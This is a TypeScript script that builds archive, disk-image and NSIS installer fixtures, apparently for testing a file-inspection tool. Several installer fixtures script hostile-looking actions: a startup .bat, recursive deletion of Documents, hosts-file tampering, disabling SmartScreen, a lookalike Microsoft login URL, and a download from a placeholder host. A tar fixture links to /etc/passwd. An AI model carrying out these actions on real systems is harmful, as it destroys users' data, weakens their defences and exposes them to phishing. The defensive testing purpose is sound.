// Packs two inert files with other people's tools, into src/testing/archive-fixtures.json. It needs
// Debian's 7zip, zip, gcab, xz-utils, zstd, bzip2, genisoimage, mtools, ntfs-3g, fdisk, qemu-utils,
// nsis and MinGW.
import { execSync } from 'node:child_process';
import { mkdtempSync, readFileSync, rmSync, writeFileSync } from 'node:fs';
import { tmpdir } from 'node:os';
import { join } from 'node:path';
import { gzipSync } from 'node:zlib';
import { buildPe } from '../../src/samples/writer/build-pe.ts';

const PACKED_FILES = { 'notes.txt': 'Nothing here runs.\n'.repeat(20), 'tool.exe': buildPe() };

const FILES = Object.keys(PACKED_FILES).join(' ');
const fatDisk = `truncate -s 1M disk && echo 'start=128,type=1' | sfdisk -q disk && mformat -i disk@@64K -T 1920 :: && mcopy -i disk@@64K ${FILES} ::`;

function nsis(compressor: string, script = ''): string {
  const lines = [
    compressor,
    'OutFile setup',
    'Section',
    'SetOutPath $INSTDIR',
    `File ${FILES}`,
    `ExecWait '"$INSTDIR\\tool.exe" /quiet'`,
    script,
    'SectionEnd',
  ];
  return `makensis -V1 - <<'END'\n${lines.join('\n')}\nEND\nmv setup out`;
}

const FETCHING = [
  'NSISdl::download /TIMEOUT=1 "http://files.example.invalid/more.bin" "$TEMP\\more.bin"',
  `nsExec::Exec /OEM 'powershell -Command "echo hello"'`,
  'ExecShell open "https://example.invalid/thanks"',
].join('\n');

const COMMANDS: Record<string, string> = {
  'notes.txt': 'cp notes.txt out',
  'tool.exe': 'cp tool.exe out',
  'solid.7z': `7z a -t7z -ms -mf=off out. ${FILES}`,
  'locked.7z': `7z a -t7z -psecret out. ${FILES}`,
  'locked-names.7z': `7z a -t7z -psecret -mhe out. ${FILES}`,
  'split.7z.001': `7z a -t7z -v200b part.7z ${FILES} && mv part.7z.001 out`,
  'lzma.zip': `7z a -tzip -mm=lzma out. ${FILES}`,
  'ppmd.zip': `7z a -tzip -mm=ppmd out. ${FILES}`,
  'bzip2.zip': `7z a -tzip -mm=bzip2 out. ${FILES}`,
  'deflate64.zip': `7z a -tzip -mm=deflate64 out. ${FILES}`,
  'dos-password.zip': `zip -q -P "$(printf 'p\\204sswort')" locked.zip ${FILES} && mv locked.zip out`,
  'links.tar': `ln -s /etc/passwd link && tar cf out link ${FILES}`,
  'files.cab': `gcab -cz out ${FILES}`,
  'files.wim': `7z a -twim out. ${FILES}`,
  'files.tar': `tar cf out ${FILES}`,
  'files.tgz': `tar czf out ${FILES}`,
  'files.tar.xz': `tar cJf out ${FILES}`,
  'files.tar.bz2': `tar cjf out ${FILES}`,
  'files.tar.zst': `tar --zstd -cf out ${FILES}`,
  'files.iso': `genisoimage -quiet -no-pad -J -o out ${FILES}`,
  'udf.iso': `genisoimage -quiet -no-pad -udf -o out ${FILES}`,
  'fat.img': `mformat -C -f 160 -i out :: && mcopy -i out ${FILES} ::`,
  'fixed.vhd': `${fatDisk} && qemu-img convert -f raw -O vpc -o subformat=fixed disk out`,
  'dynamic.vhd': `${fatDisk} && qemu-img convert -f raw -O vpc disk out`,
  'ntfs.vhd': `truncate -s 1100K part && mkntfs -qFf part 2>/dev/null && ntfscp part notes.txt notes.txt && ntfscp -N hidden part tool.exe notes.txt && qemu-img convert -O vpc -o subformat=fixed,force_size part out`,
  'nameless.7z': '7z a -t7z -si out. < tool.exe',
  'zlib.nsis': nsis('SetCompressor zlib'),
  'solid-zlib.nsis': nsis('SetCompressor /SOLID zlib'),
  'ansi-lzma.nsis': nsis('Unicode false\nSetCompressor lzma'),
  'solid-lzma.nsis': nsis('Target amd64-unicode\nSetCompressor /SOLID lzma'),
  'stored.nsis': nsis('SetCompress off'),
  'bzip2.nsis': nsis('SetCompressor bzip2'),
  'solid-bzip2.nsis': nsis('SetCompressor /SOLID bzip2'),
  'writing.nsis': nsis('', 'FileOpen $0 $SMSTARTUP\\a.bat w\nFileWrite $0 "echo hello"'),
  'renaming.nsis': nsis('', 'Rename notes.txt notes.bat'),
  'wiping.nsis': nsis('', 'RMDir /r $DOCUMENTS'),
  'hosts.nsis': nsis('', 'FileOpen $0 $SYSDIR\\drivers\\etc\\hosts a'),
  'weakening.nsis': nsis(
    '',
    'WriteRegStr HKLM "Software\\Microsoft\\Windows\\CurrentVersion\\Explorer" SmartScreenEnabled Off',
  ),
  'luring.nsis': nsis('', 'ExecShell open https://login.micros0ft.invalid/'),
  'one-sided.iso': `genisoimage -quiet -J -udf -hide-joliet notes.txt -o out ${FILES}`,
  'autorun.iso': `printf '%s\\r\\n' [AutoRun] open=tool.exe 'shell\\x\\command = cmd /c echo hello' > autorun.inf && genisoimage -quiet -o out autorun.inf ${FILES}`,
  // Empty stand-ins for the plug-ins keep the fixture small and free of other people's code.
  'fetching.nsis': `mkdir plugins && printf 'void download(){} void Exec(){}' > p.c && for p in NSISdl nsExec; do i686-w64-mingw32-gcc -s -shared -nostdlib -Wl,-e0 -o plugins/$p.dll p.c; done && ln -s /usr/share/nsis/Stubs . && export NSISDIR=$PWD && ${nsis('!addplugindir plugins', FETCHING)}`,
};

function make(name: string, command: string): string {
  const cwd = mkdtempSync(join(tmpdir(), 'bytelens-'));
  for (const [file, bytes] of Object.entries(PACKED_FILES)) writeFileSync(join(cwd, file), bytes);
  execSync(`${command}\n[ -e out ] || mv out. out`, {
    cwd,
    stdio: ['ignore', 'ignore', 'inherit'],
  });
  const bytes = readFileSync(join(cwd, 'out'));
  rmSync(cwd, { recursive: true });
  if (name === 'ntfs.vhd') {
    // Its table of capital letters, which 7-Zip does not read, would be most of all the fixtures.
    const table = bytes.indexOf(Buffer.from('\0\x01\x02\x03\x04\x05\x06\x07\x08', 'utf16le'));
    bytes.fill(0, table, table + 2 ** 17);
  }
  // Of an installer only the payload is kept, and the tests put a stand-in for the stub before it.
  const start = name.endsWith('.nsis')
    ? bytes.lastIndexOf('\xef\xbe\xad\xdeNullsoftInst', -1, 'latin1') - 4
    : 0;
  return gzipSync(bytes.subarray(start), { level: 9 }).toString('base64');
}

const fixtures = Object.entries(COMMANDS).map(([name, command]) => [name, make(name, command)]);
writeFileSync(
  'src/testing/archive-fixtures.json',
  `${JSON.stringify(Object.fromEntries(fixtures), null, 2)}\n`,
);
